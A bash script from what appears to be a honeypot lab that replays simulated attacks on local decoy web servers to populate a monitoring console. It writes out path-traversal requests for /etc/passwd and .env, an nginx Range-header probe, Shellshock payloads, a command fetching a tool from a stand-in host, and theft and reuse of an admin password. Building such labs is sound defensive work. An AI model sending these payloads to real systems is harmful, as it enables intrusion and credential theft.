#!/bin/bash
# Play a few harmless attacks on the lab, so that its console has something in it.
# shellcheck source=scripts/common.sh
. "$(dirname "$0")/common.sh"

nginx=http://127.0.0.1:8081 apache=http://127.0.0.1:8082 lighttpd=http://127.0.0.1:8083
climb=.%2e/.%2e/.%2e/.%2e

# from ADDRESS CURL_ARGUMENTS...: the balancer believes a PROXY header from its own loopback, so nothing leaves the lab.
from() {
    lxc exec honeyfarm-lb-1 -- curl --silent --show-error --max-time 20 --path-as-is --haproxy-clientip "$@" </dev/null
}

shellshock() { from "$1" --user-agent "() { :;}; echo; export PATH=/usr/bin:/bin; $3" "$2/cgi-bin/status"; }

on_monitor() { lxc exec honeyfarm-monitor-1 -- honeyfarm "$@" </dev/null; }

on_monitor console >/dev/null || die "The lab's monitor is not there. Run: make up"

say "Scanners probe each server"
{
    from 198.51.100.23 "$apache/icons/$climb/etc/passwd"
    from 198.51.100.23 "$lighttpd/assets../.env"
    from 192.0.2.61 "$apache/icons/${climb//%2e/%%32%65}/etc/passwd"
    from 192.0.2.140 "$nginx/cached/"
    from 192.0.2.140 --header 'Range: bytes=-21103,-9223372036854754705' "$nginx/cached/"
} >/dev/null

say "One runs a command"
shellshock 198.51.100.87 "$lighttpd" 'uname -a' >/dev/null

say "An intruder looks around, fetches a tool and steals a password"
intruder=203.0.113.42
shellshock "$intruder" "$apache" 'id; curl -sm 5 -o /tmp/.cache http://tools.invalid/kit.sh; echo demo >/tmp/.cache' >/dev/null
password=$(shellshock "$intruder" "$apache" 'grep ^ADMIN /var/www/.env' | sed -n 's/^ADMIN_PASSWORD=//p')
[[ $password ]] || die "No decoy answered. Look with: .venv/bin/ansible apache -a 'honeyfarm status'"

say "The password is tried on the real site, from elsewhere"
from 203.0.113.77 --data "user=admin&password=$password" "$nginx/login" >/dev/null

# The files that a session left are collected when it ends.
for _ in {1..20}; do
    session=$(on_monitor sessions --live --source "$intruder" --json | jq -r '.[-1].id // empty')
    [[ $session ]] && break
    sleep 0.5
done
[[ $session ]] || die "The monitor has not heard of the attacks. Look with: lxc exec honeyfarm-monitor-1 -- honeyfarm status"
on_monitor end "$session" >/dev/null

say "Open the console"
on_monitor console
printf '\nThe intruder is at http://127.0.0.1:8090/sessions/%s\n' "$session"
